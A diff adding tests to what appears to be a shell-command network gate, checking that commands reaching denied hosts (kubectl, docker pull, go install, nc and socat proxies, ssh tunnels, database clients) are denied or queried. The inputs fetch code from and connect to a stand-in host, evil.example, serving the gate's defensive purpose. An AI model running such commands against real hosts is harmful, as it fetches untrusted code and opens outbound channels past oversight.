@@ -89,6 +89,81 @@ test("a deny holds however the host is spelt", () => {
   });
 });
 
+test("a program that is given a denied host asks, whatever the program and the option", () => {
+  const gate = openGate(
+    withRules({ "evil.example": "deny", "*.local": "deny", "10.*": "deny", "@loopback": "deny", "*:22": "deny" }),
+    { "Dockerfile.local": "" },
+  );
+  assertVerdicts(gate, {
+    deny: [
+      "kubectl --server https://evil.example get pods",
+      "autossh -M 0 evil.example",
+      "autossh -NM 20000:7 -p 2222 evil.example",
+    ],
+    ask: [
+      "mosh me@Evil.Example.",
+      "sshfs me@evil.example:/ mnt",
+      "some-tool -hevil.example",
+      "some-tool --servers=good.example,10.0.0.5:9092",
+      "some-tool localhost:8080",
+      "some-tool good.example:22",
+      "dig @evil.example a",
+      "docker pull evil.example/app:1",
+      "DOCKER_HOST=ssh://evil.example docker ps",
+      "export GH_HOST=evil.example; gh pr list",
+      "DATABASE_URL=postgres://db.local/app npm test",
+      "go install evil.example/app@latest",
+      "openssl s_client -connect evil.example:443",
+      "ssh -p 2222 -L 8080:evil.example:80 good.example",
+      "GIT_SSH_COMMAND='ssh -J evil.example' git clone ssh://good.example:2222/app",
+      "nc -x evil.example:1080 good.example 80",
+      "socat - PROXY:good.example:evil.example:80",
+      "python3 <<END\nimport socket\nsocket.create_connection(('evil.example', 80))\nEND",
+    ],
+    allow: [
+      "some-tool good.example notevil.example docs/evil.example evil.example.txt",
+      "some-tool --message 'Stop using evil.example'",
+      "timeout 5 grep evil.example a.txt; bash -c 'echo evil.example'; touch evil.example",
+      "docker build -f Dockerfile.local -t node:22 .",
+      "npm version 10.1.2",
+      "npm run dev -- --host localhost --bind 0.0.0.0",
+      "python3 -c 'import threading; threading.local()'",
+      "git clone git://good.example/app",
+    ],
+  });
+});
+
+test("a database client reaches the server in its options, its variables or its database's name", () => {
+  const rules = withRules({ "db.example": "deny", "localhost:5432": "deny", "localhost:6379": "deny" });
+  assertVerdicts(openGate(rules), {
+    deny: [
+      "psql -h db.example",
+      "psql -h good.example,DB.example -l",
+      "PGHOST=db.example pg_dump app",
+      "psql -h good.example -d \"dbname=app host = 'db.example'\"",
+      "psql postgres://me:pw@good.example:1,db.example:2/app",
+      "psql 'postgres://good.example/app?host=db.example'",
+      "psql 'host=good.example hostaddr=127.0.0.1'",
+      "psql postgresql://[::1]/app",
+      "pg_restore -h 127.0.0.1 -d app dump",
+      "mysql --host=db.example -e 'select 1'",
+      "MYSQL_HOST=db.example mysqldump app",
+      "redis-cli ping",
+      "redis-cli -u redis://db.example/0 ping",
+    ],
+    ask: ['psql "$DATABASE_URL"', "redis-cli -p 1 $OPTIONS ping", "mongosh db.example/app --eval 1"],
+    allow: [
+      "psql app -c \"select 'db.example'\"",
+      "psql -h /tmp -l",
+      "psql -h localhost -p 5433 -l",
+      "PGHOST=db.example psql -h good.example -l",
+      "PGPORT=5433 psql postgres://localhost/app -l",
+      "redis-cli -s redis.sock ping",
+    ],
+  });
+  assertVerdicts(openGate(rules, {}, { variables: { PGHOST: "db.example" } }), { deny: ["psql -l"] });
+});
+
 test("a pattern can have a port, a range or a class", () => {
   const allowed = [
     "github.com:443",
